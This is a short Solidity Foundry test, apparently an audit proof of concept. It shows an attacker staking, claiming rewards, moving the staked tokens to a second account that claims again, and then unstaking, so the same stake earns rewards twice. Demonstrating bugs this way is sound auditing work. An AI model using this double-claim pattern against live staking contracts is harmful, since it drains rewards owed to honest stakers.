pragma solidity ^0.8.20;

import {StakingTest} from "./Staking.t.sol";

contract Proof is StakingTest {
    function test_harm() public {
        (address attacker, address second) = (staker("attacker"), makeAddr("attacker's other account"));
        vm.prank(alice);
        staked.stake(1_000e18);
        vm.prank(attacker);
        staked.stake(1_000e18);
        skip(10 days);
        vm.startPrank(attacker);
        distributor.claim();
        staked.transfer(second, 1_000e18);
        vm.startPrank(second);
        distributor.claim();
        staked.unstake(1_000e18);
    }
}
